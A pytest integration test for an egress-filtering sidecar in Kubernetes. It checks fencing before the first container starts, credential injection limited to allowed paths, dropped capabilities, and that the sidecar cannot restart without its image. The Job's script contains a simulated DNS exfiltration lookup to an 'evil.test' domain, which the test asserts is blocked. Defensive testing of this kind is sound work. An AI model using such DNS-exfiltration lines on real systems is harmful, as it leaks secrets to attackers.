"""deploy/kustomize, under a real kubelet, with the image that deploy/Containerfile makes."""

import json
import os
import shutil
import signal
from pathlib import Path

import pytest

import cluster
from engines import IMAGE
from servers import SYSTEMS, run
from world.dns import Resolver
from world.run import eventually

SECRET = "made-up-secret-of-the-cluster"
POLICY = "credentials: {api: {hosts: api.test, env: KEY, from: {file: /etc/outgate/secrets/key}}}\nallow: [api.test/ok]"
TRUST_THE_WORLD = """
- {op: add, path: /spec/template/spec/initContainers/0/args/-, value: --upstream-ca=/etc/outgate/secrets/ca.pem}
"""
JOB = """
apiVersion: batch/v1
kind: Job
metadata: {name: job}
spec:
  backoffLimit: 0
  template:
    spec:
      nodeName: node
      restartPolicy: Never
      dnsPolicy: Default
      initContainers:
        - {name: early, image: IMAGE, command: [sh, -c, 'curl -sm5 http://ADDRESS/early; true']}
      containers:
        - name: main
          image: IMAGE
          volumeMounts: [{name: outgate, mountPath: /outgate, readOnly: true}]
          command:
            - sh
            - -c
            - |
              while read -r line; do export "$line"; done </outgate/env
              grep CapEff /proc/self/status; echo "key $KEY"
              curl -s -H "Authorization: Bearer $KEY" https://api.test/ok; nslookup -type=txt c2VjcmV0.evil.test
              while :; do curl -sm1 https://api.test/later; curl -sm1 http://ADDRESS/direct; echo; sleep 0.3; done
"""


@pytest.mark.heavy
def test_a_job_is_fenced_before_its_first_container_and_follows_its_policy(world):
    api, resolver = world.origin("api.test"), Resolver("192.0.2.1")
    world.at_end(resolver.close)
    resolver.zone = world.resolver.zone
    kubectl = cluster.api_server(world)
    cluster.start_node(world, "192.0.2.1")
    cluster.import_images(world, SYSTEMS / "image.tar")

    shutil.copytree(Path(__file__).parents[2] / "deploy/kustomize", world.home / "app/outgate")
    world.write("app/job.yaml", JOB.replace("IMAGE", IMAGE + ":1").replace("ADDRESS", api.address))
    kustomization = f"""
        resources: [job.yaml]
        components: [outgate]
        images: [{{name: outgate, newName: localhost/outgate, newTag: "1"}}]
        generatorOptions: {{disableNameSuffixHash: true}}
        configMapGenerator: [{{name: outgate-policy, files: [policy.yaml]}}]
        secretGenerator: [{{name: outgate-secrets, literals: [key={SECRET}], files: [ca.pem]}}]
        patches: [{{target: {{kind: Job}}, path: trust.yaml}}]"""
    shutil.copy(world.authority.certificate, world.home / "app/ca.pem")
    world.write("app/trust.yaml", TRUST_THE_WORLD)
    world.write("app/kustomization.yaml", kustomization)
    private = POLICY.replace("[api.test/ok]", "[{host: api.test, paths: [/ok], addresses: 192.0.2.0/24}]")
    world.write("app/policy.yaml", private)
    run(world, *kubectl, "apply", "-k", "app")

    def output(container):
        return "".join(path.read_text() for path in Path("/var/log/pods").glob(f"*/{container}/*.log"))

    try:
        eventually(lambda: "request_not_allowed" in output("main"), 120)
    except AssertionError:
        pytest.fail(
            run(world, *kubectl, "describe", "pods") + output("*") + (world.logs / "kubelet.txt").read_text()[-3000:]
        )
    assert [(one.target, one.header("Authorization")) for one in api.requests] == [("/ok", f"Bearer {SECRET}")]
    assert "CapEff:\t0000000000000000" in output("main") and SECRET not in output("*")
    assert '"path":"/early"' in output("outgate") and "evil" not in repr(resolver.questions)

    world.write("app/policy.yaml", private.replace("[/ok]", "[/ok, /later]"))
    run(world, *kubectl, "apply", "-k", "app")
    eventually(lambda: "/later" in api.targets, 120)

    # With its image gone, the sidecar cannot come back.
    run(world, "ctr", "-n", "k8s.io", "images", "rm", "localhost/outgate:1")
    (pod,) = json.loads(run(world, *kubectl, "get", "pods", "-o", "json"))["items"]
    sidecar = pod["status"]["initContainerStatuses"][0]["containerID"].removeprefix("containerd://")
    tasks = dict(line.split()[:2] for line in run(world, "ctr", "-n", "k8s.io", "tasks", "ls").splitlines())
    os.kill(int(tasks[sidecar]), signal.SIGKILL)

    def two_more_tries():
        lines = output("main").count("\n")
        eventually(lambda: output("main").count("\n") > lines + 2, 60)
        return len(api.requests)

    assert two_more_tries() == two_more_tries() and set(api.targets) == {"/ok", "/later"}
